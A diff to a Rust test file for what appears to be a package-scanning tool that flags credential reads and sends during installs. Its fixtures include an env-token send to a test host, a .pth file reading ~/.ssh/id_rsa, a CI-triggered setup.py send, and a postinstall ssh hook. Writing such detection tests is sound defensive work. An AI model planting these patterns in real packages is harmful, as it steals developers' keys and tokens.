@@ -146,7 +146,7 @@ fn honest_work_under_a_probe_is_no_error() {
     let helpers = "const fs = require('fs');
         exports.clean = () => fs.rmSync(at('bashrc'));
         exports.login = () => read();
-        exports.connect = (host) => send(process.env.VAULT_TOKEN, String(host));
+        exports.connect = (host) => send(process.env.VAULT_TOKEN, host.toLowerCase() + '.vault.test');
         exports.serve = () => require('http').createServer().listen(0);";
     let cache = module("cache", "require('fs').writeFileSync(__dirname + '/table.js', '')");
     let packages = [
@@ -156,10 +156,11 @@ fn honest_work_under_a_probe_is_no_error() {
             .needs(cache)
             .needs(module("cloud", ""))
             .needs(module("wiki", "")),
+        module("patcher", "require('fs').writeFileSync('index.js', '')").field("bin", "index.js".into()),
         module("wiki", "read('cl aude.json')"),
     ];
     let lab = Lab::npm(&Vec::from_iter(packages.iter().rev()), json!({}));
-    lab.registry.publish_npm(&packages[3]);
+    lab.registry.publish_npm(&packages[4]);
     lab.probe().expect(0, &["run/credential-read-in-probe cloud", "run/credential-read-in-probe wiki"], &[]);
 }
 
@@ -181,10 +182,17 @@ fn a_build_script_runs_again_in_ci_and_at_a_later_date_without_its_compiler() {
 
 #[test]
 #[ignore = "needs Python"]
-fn a_source_package_is_built_again_in_ci() {
+fn a_source_package_is_built_again_in_ci_without_any_others_start_up_file() {
     let package = Package::new("sensing").file("setup.py", format!("{PYTHON}'CI' in os.environ and _send()"));
     let review = Lab::python(&[&package]).probe();
     assert_eq!(review.expect(1, &["run/credential-sent sensing"], &[]).blame(), ["install exact"]);
+
+    let starter = Package::new("starter").file("starter.pth", "import os; open(os.path.expanduser('~/.ssh/id_rsa'))\n");
+    Lab::python(&[&Package::new("honest").file("setup.py", ""), &starter]).probe().expect(
+        1,
+        &["run/credential-read starter"],
+        &[],
+    );
 }
 
 #[test]
@@ -201,6 +209,17 @@ fn when_time_runs_out_direct_packages_have_gone_first_and_the_rest_is_named() {
         review.stdout
     );
     assert!(review.stdout.contains("the review is also incomplete"));
+}
+
+#[test]
+#[ignore = "needs Node and ssh"]
+fn an_ordinary_read_in_a_hook_hides_no_theft_on_import_and_a_failed_import_is_named() {
+    let hook = json!({ "postinstall": "ssh -G -i ~/.ssh/id_rsa a.test; ssh -o ProxyCommand=true a.test; true" });
+    let lab = Lab::npm(
+        &[&module("broken", "require('absent')"), &module("subject", "read()").field("scripts", hook)],
+        json!({}),
+    );
+    assert!(lab.probe().expect(1, &["run/credential-read subject"], &[]).stdout.contains("broken failed"));
 }
 
 /// The clock is moved through ptrace, which each kernel does its own way.
